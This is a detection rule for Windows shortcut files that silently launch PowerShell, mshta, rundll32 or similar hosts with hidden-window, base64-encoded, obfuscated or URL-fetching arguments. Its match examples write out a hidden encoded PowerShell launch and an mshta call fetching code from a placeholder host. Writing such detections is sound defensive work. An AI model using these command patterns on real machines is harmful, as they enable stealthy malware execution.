title: Shortcut runs a hidden, encoded or downloading command
id: b92d45be-b92a-5301-8fec-6e72af16489d
status: experimental
description: A shortcut that starts a shell or script host out of sight is a common first stage in place of a macro.
author: Probative
tags:
  - attack.execution
  - attack.initial-access
  - attack.t1204.002
  - attack.t1059
logsource:
  product: probative
  category: shortcut
detection:
  host:
    TargetPath|endswith:
      - '\powershell.exe'
      - '\pwsh.exe'
      - '\cmd.exe'
      - '\mshta.exe'
      - '\wscript.exe'
      - '\cscript.exe'
      - '\rundll32.exe'
      - '\regsvr32.exe'
      - '\conhost.exe'
      - '\forfiles.exe'
      - '\msiexec.exe'
  arguments:
    Arguments|re|i: '\s[-/]w[a-z]*\s+(h[a-z]*|1)\b|^[-/]w[a-z]*\s+h|(^|\s)[-/]e[a-z]*\s+"?[a-z0-9+/]{40}|frombase64string|\biex\b|https?://|--headless|\s{60}|(\^[^^]{1,3}){5}'
  filter_browser:
    Arguments|re|i: '^(/c\s+start\s+(""\s+)?|url\.dll,\s*FileProtocolHandler\s+)"?https?://[^\s&|]+$'
  condition: host and arguments and not filter_browser
falsepositives:
  - An administrator's shortcut to a script that should show no window
level: medium
narrative: 'A shortcut is set to run {TargetPath} with the arguments {Arguments}.'
examples:
  match:
    - Artifact: lnk
      TargetPath: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      Arguments: '-w hidden -enc VwByAGkAdABlAC0ASABvAHMAdAAgAGUAeABhAG0AcABsAGUA'
    - Artifact: lnk
      TargetPath: 'C:\Windows\System32\mshta.exe'
      Arguments: 'https://a.example/x'
  no_match:
    - Artifact: lnk
      TargetPath: 'C:\Windows\System32\cmd.exe'
      Arguments: '/k "C:\VS\vcvars64.bat"'
    - Artifact: lnk
      TargetPath: 'C:\Windows\System32\cmd.exe'
      Arguments: '/c start https://intranet.example/'
